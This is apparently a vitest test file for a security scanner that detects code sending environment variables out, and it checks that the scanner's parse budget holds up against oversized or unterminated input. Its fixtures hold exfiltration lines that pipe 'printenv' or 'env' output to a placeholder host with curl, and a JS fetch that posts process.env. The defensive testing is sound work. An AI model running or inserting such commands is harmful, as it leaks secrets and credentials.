import { expect, test } from 'vitest';
import { scanFiles } from '../../support/scan.ts';
import { js, judged, OUT, sh } from './judged.ts';

/** Only following its values shows what this does. */
const THEFT = `e=$(printenv)\ncurl -d "$e" ${OUT}\n`;
/** Costs many steps for its size, and little time. */
const costly = (characters: number) => `env | curl -d @- $u\na=${'x'.repeat(3900)}\n${': $a\n'.repeat(characters / 5)}`;
const copies = (count: number, code: string) =>
  Object.fromEntries(Array.from({ length: count }, (_, index) => [`a${index}.sh`, code]));

test('a token that never closes ends in a finding, not in a long parse', async () => {
  expect(await judged(js(`fetch(u, { body: process.env });\n${'=/['.repeat(10_000)}`))).toEqual(['warn not-followed']);
});

test.each(['a <<X ', '$(: ")"\n'])('shell code that opens %j without end is not parsed', async (opening) => {
  expect(await judged(sh(`env | curl -d @- $u\n${opening.repeat(12_000)}`))).toEqual(['warn not-followed']);
});

test('the files of a packet share one bound', async () => {
  const { findings } = await scanFiles(copies(10, costly(8000)));
  expect(findings.map(({ message }) => message)).toContainEqual(expect.stringContaining('the packet has too much'));
});

test('large files leave the small ones their steps', async () => {
  const found = await judged({ ...copies(4, costly(40_000)), 'z.sh': THEFT });
  expect(found).toContain('warn not-followed');
  expect(found).toContain('block environment-sent');
});
